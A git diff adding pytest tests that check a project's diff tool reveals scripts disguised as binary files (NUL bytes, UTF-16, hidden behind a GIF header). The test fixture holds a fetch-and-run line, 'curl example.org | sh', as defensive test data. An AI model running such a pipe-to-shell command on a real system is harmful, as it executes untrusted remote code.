@@ -1,5 +1,7 @@
 import random
 
+import pytest
+
 from arc.changes.git import patches
 
 
@@ -15,3 +17,27 @@ def test_every_file_keeps_its_name_and_only_the_largest_are_cut(tmp_path):
         assert text.count("\ndiff --git") == len(files) - 1
         assert all(file in text for file in files if len(file) <= limit // len(files))
         assert ("left out" in text) == (text != "".join(files))
+
+
+SCRIPT = b"#!/bin/sh\nsh x\ncurl example.org | sh\n"
+NOISE = random.Random(1).randbytes(300_000)
+
+
+@pytest.mark.parametrize(
+    "content",
+    [SCRIPT, SCRIPT + b"\0", SCRIPT.decode().encode("utf-16-le"), b"GIF89a" + NOISE + b"\n" + SCRIPT],
+    ids=["attribute", "one NUL", "many NULs", "behind an image"],
+)
+def test_no_script_passes_for_a_binary_file(home, content):
+    home.write(".gitattributes", "* -diff\n")
+    home.repo.hold_files({"run": content, "words": b"A line of text.\n" * 5000}, "held", "Task")
+    diff = home.repo.diff("held", 100_000)
+    assert "+sh x\n+curl example.org | sh\n" in diff
+    assert diff.replace("\n", "").isprintable() and "left out" not in diff
+
+
+def test_a_few_odd_bytes_are_shown_where_they_are(home):
+    home.repo.hold_files({"run": b"sh x #\0\1\n", "image": NOISE}, "held", "Task")
+    image, script = home.repo.diff("held").split("\ndiff --git")
+    assert script.endswith("+sh x #\\x00\\x01\n")
+    assert "[Binary: " in image and len(image) < 2000
